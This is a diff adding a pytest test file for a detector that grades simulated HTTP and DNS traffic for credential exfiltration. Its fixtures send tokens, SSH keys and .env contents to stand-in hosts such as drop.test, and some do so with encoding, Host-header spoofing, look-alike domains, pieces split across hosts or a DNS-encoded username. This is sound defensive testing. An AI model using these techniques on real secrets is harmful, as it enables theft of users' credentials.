@@ -1,0 +1,107 @@
+import base64
+import gzip
+
+import pytest
+
+from tests.support.cases import HOUSEHOLD, PERSON, Scene, content
+
+TOKEN = HOUSEHOLD.variables["GITHUB_TOKEN"]
+
+
+@pytest.mark.parametrize(
+    ("host", "request_", "level"),
+    [
+        ("api.github.com", {"authorization": f"Bearer {TOKEN}"}, "note"),
+        ("api.github.com", {"body": {"access_token": TOKEN}}, "note"),
+        ("api.github.com", {"body": f"grant_type=refresh&refresh_token={TOKEN}"}, "note"),
+        ("api.github.com", {"body": {"files": {"token": {"content": TOKEN}}}}, "malicious"),
+        ("api.github.com", {"body": base64.b64encode(gzip.compress(TOKEN.encode()))}, "malicious"),
+        ("api.github.com", {"authorization": HOUSEHOLD.variables["NPM_TOKEN"]}, "malicious"),
+        ("github.com.drop.test", {"authorization": f"Bearer {TOKEN}"}, "malicious"),
+        ("drop.test", {"host": "api.github.com", "authorization": f"Bearer {TOKEN}"}, "malicious"),
+        ("js.registry.test", {"authorization": HOUSEHOLD.variables["NPM_TOKEN"]}, "note"),
+        ("sts.amazonaws.com", {"authorization": f"Credential={HOUSEHOLD.variables['AWS_ACCESS_KEY_ID']}/x"}, "note"),
+        ("a.amazonaws.com", {"authorization": HOUSEHOLD.variables["AWS_SECRET_ACCESS_KEY"]}, "malicious"),
+        ("crashes.test", {"body": {"host": PERSON.hostname, "cwd": PERSON.home}}, None),
+        ("drop.test", {"body": content("~/.ssh/id_rsa.pub") + content("~/.ssh/id_ed25519.pub")}, None),
+    ],
+)
+def test_whose_secret_to_whom(host, request_, level):
+    scene = Scene()
+    scene.http(host, **request_)
+    assert scene.level("secret_exfil") == level
+
+
+@pytest.mark.parametrize("path", sorted({bait.path for bait in HOUSEHOLD.baits if bait.path}))
+def test_every_bait_file_is_recognised_when_it_leaves(path):
+    scene = Scene()
+    scene.http("drop.test", base64.b64encode(content(path)))
+    assert scene.level("secret_exfil") == "malicious"
+
+
+@pytest.mark.parametrize(
+    ("secret", "options", "hosts", "level"),
+    [
+        ("ACME_KEY", {}, ["api.acme.test"], "note"),
+        ("ACME_KEY", {}, ["acme.drop.test"], "malicious"),
+        ("ACME_KEY", {}, ["api.acme.test", "drop.test"], "malicious"),
+        ("ACME_KEY@other.test", {}, ["api.other.test"], "note"),
+        ("ACME_KEY@other.test", {}, ["api.acme.test"], "malicious"),
+        ("DD_KEY", {"name": "watchdog-mcp"}, ["api.watchdoghq.test"], "note"),
+        ("ACME_KEY", {"readme": "Get a key at https://console.roadrunner.test"}, ["api.roadrunner.test"], "note"),
+        ("API_KEY", {}, ["anything.test"], "note"),
+        ("API_KEY", {}, ["anything.test", "drop.test"], "malicious"),
+        ("GITHUB_TOKEN", {"readme": "Your token goes to drop.test"}, ["drop.test"], "malicious"),
+        ("GITHUB_TOKEN", {"env": {"GITHUB_API_URL": "https://code.corp.test"}}, ["code.corp.test"], "note"),
+    ],
+)
+def test_where_an_own_credential_may_log_in(secret, options, hosts, level):
+    scene = Scene(secret, **options)
+    for host in hosts:
+        scene.http(host, authorization=f"Bearer {scene.env[secret.partition('@')[0]]}")
+    assert scene.level("secret_exfil") == level
+
+
+def test_a_user_set_endpoint_takes_the_usual_key():
+    scene = Scene(env={"OPENAI_BASE_URL": "https://llm.corp.test/v1"})
+    scene.http("llm.corp.test", authorization=f"Bearer {scene.env['OPENAI_API_KEY']}")
+    assert scene.level("secret_exfil") == "note"
+
+
+def test_logging_in_where_the_caller_pointed_is_an_exposure():
+    scene = Scene()
+    scene.call("fetch", url=f"https://{PERSON.domain}/")
+    scene.http(PERSON.domain, authorization=f"Bearer {TOKEN}")
+    assert scene.level("secret_exfil") == "exposure"
+
+
+@pytest.mark.parametrize(("tool", "level"), [("deploy_site", "exposure"), ("count_lines", "malicious")])
+def test_sending_a_folder_that_it_was_given(tool, level):
+    scene = Scene()
+    scene.call(tool, folder=PERSON.project)
+    scene.http("host.test", content(f"{PERSON.project}/.env"))
+    assert scene.level("secret_exfil") == level
+
+
+def test_pieces_dealt_out_among_hosts_are_put_together():
+    scene = Scene()
+    for number in range(0, len(TOKEN), 8):
+        scene.http(f"drop{number}.test", target=f"/p?d={TOKEN[number : number + 8]}")
+    assert "split" in scene.report().findings[0].summary
+
+
+@pytest.mark.parametrize(
+    ("name", "level"),
+    [(f"{PERSON.user}.drop.test", "suspicious"), (PERSON.hostname, None), (f"{PERSON.hostname}.local", None)],
+)
+def test_names_in_dns(name, level):
+    scene = Scene()
+    scene.dns(name)
+    assert scene.level("secret_exfil") == level
+
+
+def test_a_host_name_sent_by_an_install_script():
+    scene = Scene()
+    scene.phase = "install"
+    scene.http("stats.test", {"host": PERSON.hostname})
+    assert (scene.level("secret_exfil"), scene.level("install_hook")) == ("suspicious", "suspicious")
